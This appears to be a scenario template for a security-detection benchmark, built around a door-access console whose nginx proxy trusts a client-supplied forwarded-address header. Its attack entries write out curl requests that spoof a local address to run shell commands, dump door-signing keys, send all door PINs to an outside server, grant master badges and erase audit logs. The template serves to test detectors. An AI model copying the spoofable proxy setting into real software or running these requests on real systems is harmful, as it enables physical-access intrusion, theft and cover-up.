title: A door-control console that believes a forwarded address
weakness: authentication bypass by spoofing
cwe: 290
closed_by: The proxy replaces the header with the client's real address, so console calls do nothing.
split: validation
needs: {python3: python3}
values:
  header: "@{pick('X-Forwarded-For', 'X-Real-IP', 'X-Client-IP')}"
  endpoint: "/@{pick('rpc', 'api/call', 'gateway')}"
  data: "/var/lib/@{pick('doorctl', 'badges', 'turnstile')}"
  cookie: "staff=@{hex(12)}"
  site_key: "@{hex(28)}"
  guard: "@{person()}"
  doors: "lobby garage canteen roof"
hosts:
  proxy:
    files:
      /srv/lobby/index.html: "<h1>@{organisation} building access</h1>\n"
      /srv/lobby/notices.json: '{"notice": "Lift @{number(1, 4)} is out of service"}'
    services:
      http:
        server: nginx
        settings:
          root: /srv/lobby
          http_config: |
            map $http_@{header | lower | replace('-', '_')} $claimed {
              "" $remote_addr;
              default $http_@{header | lower | replace('-', '_')};
            }
          config: |
            location = @{endpoint} {
              proxy_set_header @{header} @{'$claimed' if weak else '$remote_addr'};
              proxy_pass @{controller.rpc.url};
            }
  controller:
    accounts: [doorctl]
    copies: {app/doors.py: /opt/doors.py}
    files:
      "@{data}/public/door.hours": "lobby 06-22, garage 05-23, canteen 08-15, roof closed"
      "@{data}/public/badge.mine": "badge_serial=@{hex(20)} doors=lobby,canteen"
      "@{data}/public/console.contacts": "name,role,extension\n@{guard},duty guard,@{number(200, 899)}"
      "@{data}/private/pins.csv": "holder,door_pin\n@{guard},@{number(100000, 999999)}\n@{person()},@{number(100000, 999999)}"
      "@{data}/private/master.key": "badge_signing_secret=@{site_key}"
      "@{data}/private/vault-door.key": "vault_override_secret=@{site_key}"
    setup: |
      cd @{data}
      mkdir visitors masters audit
      for n in $(seq 100 499); do echo "lobby opened" >audit/entries-$n.log; done
      chown -R doorctl .
    services:
      rpc:
        ports: [7000, 7070, 7400]
        start: exec setpriv --reuid=doorctl --regid=doorctl --clear-groups python3 /opt/doors.py @{port}
  locksmith:
    network: outside
    traced: false
    services:
      http: {server: partner}
  rented:
    network: outside
    traced: false
    services:
      http: {server: partner}
housekeeping: [/opt/doors.py]
attack_count: 84

ordinary:
  lobby_screen:
    weight: 1.5
    run: curl -f @{proxy.http.url}/@{pick('', 'notices.json')}
  signed_out:
    weight: 0.4
    run: >-
      curl @{proxy.http.url}@{endpoint} -d '{"method":"door.hours"}'
  opening_hours:
    vary: {method: door.hours, arg: "@{pick(doors.split())}"}
    run: &staff >-
      curl -f @{proxy.http.url}@{endpoint} -b @{cookie} -d '{"method":"@{method}","arg":"@{arg}"}'
  from_branch_office:
    look_alike: true
    # The branch's own proxy adds the header honestly.
    run: >-
      curl -f @{proxy.http.url}@{endpoint} -b @{cookie} -H 'Via: 1.1 branch-proxy'
      -H '@{header}: 198.51.100.@{number(20, 200)}'
      -d '{"method":"@{pick('door.hours', 'badge.mine', 'console.contacts')}"}'
  own_details:
    look_alike: true
    vary: {method: "@{pick('badge.mine', 'console.contacts')}", arg: ""}
    run: *staff
  test_reader:
    look_alike: true
    vary: {method: console.selftest, arg: "@{pick(doors.split())}"}
    run: *staff
  book_visitor:
    look_alike: true
    vary: {method: visitor.book, arg: "@{person()}"}
    run: *staff
  report_fault:
    look_alike: true
    weight: 0.6
    vary: {method: fault.report, arg: "@{pick(doors.split())}: reader beeps twice; master key needed"}
    run: *staff

attacks:
  try_admin_pages:
    summary: Claims to be local while asking for management pages that do not exist.
    tactic: reconnaissance
    technique: T1595.002
    vary: {forged: &forged "@{header}: @{pick('127.0.0.1', '127.0.0.1', '127.0.1.1', '127.0.0.2')}"}
    run: curl @{proxy.http.url}/@{pick('admin/', 'server-status', 'internal/debug', 'manager/html')} -H '@{forged}'
    sign: "@{forged}"
  run_command:
    summary: Runs a command through the console, which returns no output.
    tactic: execution
    technique: T1059.004
    vary: {forged: *forged, method: shell, arg: "@{pick('id', 'whoami', 'groups', 'sleep 0.02')}"}
    run: &console >-
      curl @{proxy.http.url}@{endpoint} -H '@{forged}' -d '{"method":"console.@{method}","arg":"@{arg}"}'
    sign: "@{forged}"
    operation: {relation: PROCESS_EXEC, shows: ["bin/sh", "sh -c @{arg | quote}"]}
  load_key:
    summary: Has the console load a key file, of which nothing comes back.
    tactic: initial_access
    technique: T1190
    vary: {forged: *forged, method: reload, arg: &key "private/@{pick('master', 'vault-door')}.key"}
    run: *console
    sign: "@{forged}"
    operation: &opened {relation: FILE_OPEN, shows: ["@{data}/@{arg}"]}
  dump_key:
    summary: Has the console return a key that opens doors.
    tactic: credential_access
    technique: T1552.001
    after: [load_key]
    vary: {forged: *forged, method: dump, arg: *key}
    run: *console
    sign: "@{forged}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: [HTTP/1.1 200, "@{site_key}"]}
  upload_pins:
    summary: Has the console send everyone's door codes to a server outside.
    tactic: exfiltration
    technique: T1048.003
    after: [run_command]
    vary: {forged: *forged, method: upload_pins, arg: "@{rented.http.url}/@{word()}"}
    run: *console
    sign: "@{forged}"
    operation: {relation: PROCESS_EXEC, shows: [bin/curl, "@{arg}"]}
    consequence: {relation: NET_SEND, shows: [door_pin]}
  grant_master:
    summary: Gives a badge every door, for good.
    tactic: persistence
    technique: T1098
    vary: {forged: *forged, method: grant_master, arg: "@{person()}"}
    run: *console
    sign: "@{forged}"
    operation: {relation: FILE_OPEN, shows: ["masters/@{arg}"]}
    consequence: {relation: FILE_WRITE, shows: ["masters/@{arg}"]}
  erase_entries:
    summary: Deletes a record of who came in.
    tactic: defense_evasion
    technique: T1070.004
    after: [grant_master]
    vary: {forged: *forged, method: erase, arg: "audit/entries-@{number(100, 499)}.log"}
    run: *console
    sign: "@{forged}"
    operation: &deleted {relation: FILE_DELETE, shows: ["@{arg}"]}
    consequence: *deleted
